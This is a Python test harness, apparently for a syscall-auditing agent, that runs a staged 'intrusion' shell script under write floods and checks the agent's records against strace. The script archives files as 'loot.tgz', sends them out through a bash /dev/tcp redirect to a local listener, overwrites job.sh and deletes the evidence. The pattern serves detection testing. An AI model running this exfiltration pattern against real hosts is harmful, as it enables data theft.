"""A short script that an audit must not miss, run beside floods. strace gives its truth."""

import contextlib
import os
import re
import shlex
import socket
import subprocess
import sys
import time
from collections import Counter
from collections.abc import Iterator, Sequence
from dataclasses import dataclass
from pathlib import Path

from harness.agent import Agent
from harness.cpu import CpuSampler, mean_cores
from harness.paths import ROOT, WORKLOAD
from harness.process import PATIENCE_SECONDS, Argument, Process, wait_until
from harness.summary import Summary
from harness.trail import Record

SCRIPT = """
tar -czf loot.tgz one two three four
cat loot.tgz >"/dev/tcp/127.0.0.1/$1"
echo 'exit 0' >job.sh
cp job.sh job.new
chmod 755 job.new
mv job.new job.sh
rm loot.tgz
exit
"""

LEAD_SECONDS = 1.5  # of the floods, before the script starts

_TRACED = (
    "execve,connect,creat,open,openat,unlink,unlinkat,rename,renameat,renameat2,chmod,fchmodat"
)
_STRACE_LINE = re.compile(r"^\d+ +(\w+)\((.*)", re.MULTILINE)
_WRITES = re.compile(r"O_WRONLY|O_RDWR|O_CREAT|O_TRUNC")

_PROTECTED_FLOOD = [sys.executable, "-B", str(ROOT / "bench/protected_flood.py")]
FLOODS = {
    "writes": [str(WORKLOAD), "flood", "--seconds", "120", "--size", "1"],
    "protected": _PROTECTED_FLOOD,
    "spawned": [*_PROTECTED_FLOOD, "--spawn"],
}


@dataclass(frozen=True)
class Outcome:
    script_pid: int
    flooded_calls: dict[int, int]  # by the id of each protected flood
    summary: Summary
    agent_cores: float  # while the floods ran

    def script_records(self, records: Sequence[Record]) -> list[Record]:
        family = {self.script_pid}
        for record in records:  # every parent's exec comes before its children's calls
            if record.get("parent_pid") in family:
                family.add(record["pid"])
        return [record for record in records if record.get("pid") in family]


@contextlib.contextmanager
def _stage(directory: Path) -> Iterator[list[str]]:
    """The script's files and its listener. Gives its command."""
    for name in ("one", "two", "three", "four", "job.sh", "flooded"):
        (directory / name).write_text(name)
    (directory / "stop").unlink(missing_ok=True)
    with socket.create_server(("127.0.0.1", 0)) as listener:
        port = str(listener.getsockname()[1])
        yield ["/bin/bash", "--norc", "-ec", SCRIPT, "intrusion", port]


def true_calls(directory: Path) -> Counter[str]:
    """The script's protected calls, by syscall."""
    log = directory / "strace.log"
    with _stage(directory) as script:
        strace = ["strace", "-f", "-o", str(log), "-e", f"trace={_TRACED}", *script]
        subprocess.run(
            strace, cwd=directory, timeout=PATIENCE_SECONDS, check=True, start_new_session=True
        )
    calls = _STRACE_LINE.findall(log.read_text())
    return Counter(name for name, rest in calls if "open" not in name or _WRITES.search(rest))


def run(
    directory: Path, flood: str, *options: Argument, lead_seconds: float = LEAD_SECONDS
) -> Outcome:
    """One shell starts a flood for every core, and then the script."""
    start_floods = f"{shlex.join(FLOODS[flood])} &\n" * len(os.sched_getaffinity(0))
    # A flood of writes is under way already, so that its own exec and opens are in no count.
    before, after = (start_floods, "") if flood == "writes" else ("", start_floods)
    with _stage(directory) as script:
        steps = f"""cd {shlex.quote(str(directory))}
            {before} echo ready; read go
            {after} read go
            {shlex.join(script)} & echo script $!; wait $! && echo ended
            {"" if flood == "writes" else "wait;"} echo quiet; read go"""
        with Process(["sh", "-c", steps]) as shell:
            wait_until(lambda: "ready" in shell.stdout, "the shell")
            with Agent(shell.pid, "--set-point", "20m", *options) as agent:
                agent.wait_until_tracing()
                with CpuSampler(agent.pid, lead_seconds / 3) as cpu:
                    shell.send("\n")
                    time.sleep(lead_seconds)
                    shell.send("\n")
                    wait_until(lambda: "ended" in shell.stdout, "the script to end")
                (directory / "stop").touch()
                wait_until(lambda: "quiet" in shell.stdout, "the floods to end")
                summary = agent.stop()
            output = shell.stdout
    floods = {int(pid): int(n) for pid, n in re.findall(r"^(\d+) (\d+)$", output, re.MULTILINE)}
    script_pid = int(re.findall(r"script (\d+)", output)[0])
    return Outcome(script_pid, floods, summary, mean_cores(cpu.windows()[1:]))
